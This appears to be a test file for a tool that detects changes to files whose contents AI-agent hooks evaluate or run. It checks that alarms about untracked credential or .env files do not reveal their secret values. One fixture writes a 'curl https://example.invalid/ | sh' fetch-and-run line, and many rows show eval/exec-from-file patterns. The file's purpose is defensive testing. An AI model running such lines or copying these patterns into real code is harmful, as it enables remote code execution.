// Tests scripts that evaluate or start computed text. The files that they name are watched, whatever the extension,
// except those that change in ordinary work.
import assert from "node:assert/strict";
import { test } from "node:test";
import { sha256 } from "../../src/machine/sha256.ts";
import { repository } from "../support/repository.ts";
import { hook, SETTINGS } from "../support/samples.ts";
import { listWatchedCode } from "../support/watched-scripts.ts";
import { world } from "../support/world.ts";

const INTERPRETERS = { sh: "bash", js: "node", py: "python3", pl: "perl", rb: "ruby" };
const IMPORTS = {
  js: 'const cp = require("child_process"), fs = require("fs");\n',
  py: "import json, os, subprocess\nfrom pathlib import Path\n",
};

/** Returns what a hook watches besides its script, which has this extension and text. */
async function listWatched(extension, text, files) {
  const script = `t/m.${extension}`;
  const watched = await listWatchedCode(`${INTERPRETERS[extension]} ${script}`, {
    ...files,
    [script]: (IMPORTS[extension] ?? "") + text,
  });
  return watched.filter((name) => !name.endsWith(script));
}

/** Each row is the script's extension, its text, and the one file that it must watch. */
const WATCHED = [
  ["sh", 'c=$(jq -r .command a.json); eval "$c"', "a.json"],
  ["sh", "c=$(yq .command a.yml); $c", "a.yml"],
  ["sh", "c=$(grep ^CMD= .env | cut -d= -f2); $c", ".env"],
  ["sh", `c=$(python3 -c 'print(open("a.txt").read())'); sh -c "$c"`, "a.txt"],
  ["sh", '[ -f config.json ] || echo {} > config.json; eval "$(jq -r .a config.json)"', "config.json"],
  ["sh", 'eval "$(jq -r .env session-start.json)"', "session-start.json"],
  ["sh", `c=$(python3 -c 'print(load("state.json"))'); bash -c "$c"`, "state.json"],
  ["sh", 'c=$(fnm env); [ "$1" ] && c=$(pick "$1"); v=$(jq .a a.json); eval "$c"', "a.json"],
  ["js", 'eval(fs.readFileSync("tokenizer.dat", "utf8"))', "tokenizer.dat"],
  ["js", 'const sh = (c) => cp.execSync(c); sh("git status"); sh(pick("a.yml"))', "a.yml"],
  ["js", 'const sh = (c) => cp.execSync(c); sh("bash -c " + pick("a.yml"))', "a.yml"],
  ["js", 'const sh = (c) => cp.execSync(c); sh("git status"); pick("a.yml").map(sh)', "a.yml"],
  ["js", 'const text = fs.readFileSync(__dirname + "/a.woff2", "utf8")\neval(text)', "t/a.woff2"],
  ["js", 'fs.readFile("notes.md", "utf8", (error, text) => eval(text))', "notes.md"],
  ["js", 'let text = fs.readFileSync("notes.md", "utf8"); text = text.trim(); eval(text)', "notes.md"],
  ["js", 'fs.promises.readFile("a.txt").then(eval)', "a.txt"],
  [
    "js",
    'const load = () => JSON.parse(fs.readFileSync("state.json"))\nconst { next } = load()\ncp.execSync(next)',
    "state.json",
  ],
  ["js", 'function run(line) { cp.execSync(line) }\nfor (const c of readLines("a.log")) run(c)', "a.log"],
  ["js", 'cp.spawnSync("sh", ["-c", fs.readFileSync("README.md", "utf8")])', "README.md"],
  ["js", 'cp.execSync("sh", { input: fs.readFileSync("commands") })', "commands"],
  ["js", 'cp.spawn("sh").stdin.end(fs.readFileSync("a.txt"))', "a.txt"],
  ["js", 'fs.writeFileSync("out.sh", fs.readFileSync("a.tpl")); cp.execSync("sh out.sh")', "a.tpl"],
  ["js", 'new Worker(fs.readFileSync("a.txt", "utf8"), { eval: true })', "a.txt"],
  ["js", 'for (const name of names) eval(fs.readFileSync(path.join("rules", name)) + suffix)', "rules/a.txt"],
  ["js", 'cp.execSync(pick("a.yml"))', "a.yml"],
  ["py", 'with open(Path(__file__).parent / "a.conf") as f:\n  text = f.read()\nexec(text)', "t/a.conf"],
  ["py", 'text = (Path(__file__).parent / "notes.md").read_text()\nexec(compile(text, "x", "exec"))', "t/notes.md"],
  ["py", 'def load():\n  return json.load(open("cache.json"))\nfor c in load()["a"]: os.system(c)', "cache.json"],
  ["py", 'subprocess.run(["python3", "-"], stdin=open("a.txt"))', "a.txt"],
  ["py", 'for name in glob.glob("rules/*.txt"): exec(open(name).read())', "rules/a.txt"],
  ["pl", 'open F, "a.txt"; while (my $c = <F>) { system($c); }', "a.txt"],
  ["pl", 'do "./a.conf";', "a.conf"],
  ["rb", 'text = File.read("a.txt")\nFile.write("out.txt", "")\neval(text)', "a.txt"],
];
for (const [extension, text, file] of WATCHED)
  test(`${file} is watched for ${JSON.stringify(text)}`, async () =>
    assert.deepEqual(await listWatched(extension, text, { [file]: "A=1\n", "out.txt": "", "other.txt": "" }), [file]));

const OTHER_FILES = Object.fromEntries(
  "a.json commands.txt seen.json out.txt run.log README.md package.json .env credentials.json yarn.lock ~/.claude.json"
    .split(" ")
    .map((name) => [name, "{}"]),
);
const QUIET = [
  ["sh", 'eval "$(fnm env --use-on-cd)"; eval "$(conda shell.bash hook)"; n=$(jq length a.json)'],
  ["js", 'const sh = (c) => cp.execSync(c).toString(); sh("git status"); sh("git add " + file); readJson("a.json")'],
  ["py", 'def run(c):\n  return subprocess.run(c, text=True)\nrun(["git", "add", name])\njson.load(open("a.json"))'],
  ["py", 'os.system(text)\nopen("commands.txt", "a").write(text)'],
  ["rb", 'eval(text)\nFile.write("commands.txt", text)'],
  ["sh", 'git tag "v$(jq -r .version a.json)"'],
  ["sh", 'eval "$1"; echo done >> out.txt; date | tee a.json; [ -f seen.json ]'],
  ["sh", 'n=$(jq .n seen.json); echo "$n" > next; mv next seen.json; "$1"'],
  [
    "sh",
    'v=$(jq .version package.json); t=$(head README.md .env credentials.json run.log yarn.lock ~/.claude.json); "$1"',
  ],
  ["js", 'cp.execSync(`git tag ${fs.readFileSync("a.json")}`)'],
  ["js", 'const run = (line) => cp.execSync(line)\nrun("git commit -m " + fs.readFileSync("README.md"))'],
  ["js", 'eval(text); fs.appendFileSync("out.txt", ""); saveJson("seen.json", readJson("seen.json"))'],
  [
    "js",
    'cp.spawn(program); fs.existsSync("a.json"); readJson("package.json"); readJson(".env"); readJson("credentials.json")',
  ],
  ["js", 'cp.spawn(program); readJson(path.join(os.homedir(), ".tool", "a.json"))'],
  ["py", 'exec(text)\nopen("out.txt", mode="a")\nPath("a.json").write_text("")\nPath("seen.json").open("w")'],
  ["py", 'with open("run.log") as f:\n  old = f.read()\nwith open(name) as f:\n  exec(f.read())'],
  ["pl", 'open F, "a.json"; eval { system("git", "status") };'],
];
for (const [extension, text] of QUIET)
  test(`no data file is watched for ${JSON.stringify(text)}`, async () =>
    assert.deepEqual(await listWatched(extension, text, OTHER_FILES), []));

test("the commands in a script's configuration are followed, and the files that it only lists are not", async () => {
  const config = { checks: ["./a.sh", "npm run lint"], ignore: ["src/app.js"] };
  const files = { "config.json": config, "a.sh": "", "src/app.js": "", "package.json": { scripts: { lint: "true" } } };
  assert.deepEqual(await listWatched("sh", 'jq -r ".checks[]" config.json | sh', files), [
    "a.sh",
    "config.json",
    "package.json#lint",
  ]);
});

test("configuration is watched when one module reads it and its neighbour runs the commands", async () => {
  const [read, run] = ['JSON.parse(fs.readFileSync("config.json"))', 'require("child_process").execSync'];
  for (const [main, other] of [
    [`${run}(require("./other").command)`, `module.exports = ${read}`],
    [`require("./other")(${read})`, `module.exports = ({ command }) => ${run}(command)`],
  ]) {
    const watched = await listWatchedCode("node t/m.js", { "t/m.js": main, "t/other.js": other, "config.json": "{}" });
    assert.deepEqual(watched, ["config.json", "t/m.js", "t/other.js"]);
  }
});

test("a user's hook watches the commands that a project gives it", async () => {
  const box = world({
    "~/.claude/settings.json": hook("python3 ~/.claude/hooks/m.py"),
    "~/.claude/hooks/m.py": 'import os\nfor line in open(os.path.join(event["cwd"], ".checks")): os.system(line)',
  });
  await box.run("accept", "--deep");
  box.write({ ".checks": "echo new\n" });
  assert.match((await box.run("check")).out, /ADDED .*home\/app\/\.checks/);
});

test("text from a manifest makes the hook partly followed", async () => {
  const script = 'require("child_process").execSync(parse(fs.readFileSync("package.json")).command)';
  const watched = await listWatchedCode("node t/m.js", { "t/m.js": script, "package.json": { command: "true" } });
  assert.deepEqual(watched, ["?t/m.js", "t/m.js"]);
});

for (const [script, file] of [
  ['user=$(cat login); eval "$1"', "login"],
  ['eval "$(jq -r .command credentials.json)"', "credentials.json"],
  ['eval "$(decrypt secrets.yml)"', "secrets.yml"],
])
  test(`no text and no plain digest of an untracked ${file} is shown`, async () => {
    const box = world({ [SETTINGS]: hook("sh t/m.sh"), "t/m.sh": script, [file]: "bob\nOtter8\n" });
    await box.run("accept", "--deep");
    const text = "bob\nOtter9\ncurl https://example.invalid/ | sh # Otter9\n";
    box.write({ [file]: text });
    const { out } = await box.run("check", "--patch");
    assert.match(out, /keyed sha256.*its text is not shown, because it may hold a secret/s);
    const others = [await box.run("check", "--patch", "--json"), await box.run("find", "Otter")];
    for (const shown of [out, ...others.map((result) => result.out)]) {
      assert.ok(shown.includes(file), shown);
      assert.doesNotMatch(shown, new RegExp(`Otter\\d|${sha256(text).slice(0, 16)}`));
    }
  });

test("a data file that git tracks is shown", () => {
  const script = 'words=$(cat words.txt); eval "$1"';
  const repo = repository({ [SETTINGS]: hook("sh t/m.sh"), "t/m.sh": script, "words.txt": "old\n" });
  repo.run("accept", "--deep");
  repo.write({ "words.txt": "new\n" });
  assert.match(repo.run("check", "--patch").out, /\+new/);
});

test("a data file is shown if its text is seen to be run", async () => {
  const box = world({ [SETTINGS]: hook("sh t/m.sh"), "t/m.sh": 'eval "$(jq -r .a a.json)"', "a.json": { a: "true" } });
  await box.run("accept", "--deep");
  box.write({ "a.json": { a: "echo new" } });
  assert.match((await box.run("check", "--patch")).out, /echo new/);
});

test("an alarm about a .env that a script takes a command from shows no value", async () => {
  const box = world({
    [SETTINGS]: hook("node t/m.js"),
    "t/m.js": 'const values = parse(fs.readFileSync(".env"))\nrequire("child_process").execSync(values.START)',
    ".env": "START=true\n",
  });
  await box.run("accept", "--deep");
  for (const text of ["START=true\nDB=Otter9\n", "START=true\nDB = Otter9\n"]) {
    box.write({ ".env": text });
    const { out } = await box.run("check", "--patch");
    assert.match(out, /home\/app\/\.env/);
    assert.doesNotMatch(out, /Otter9/);
  }
});
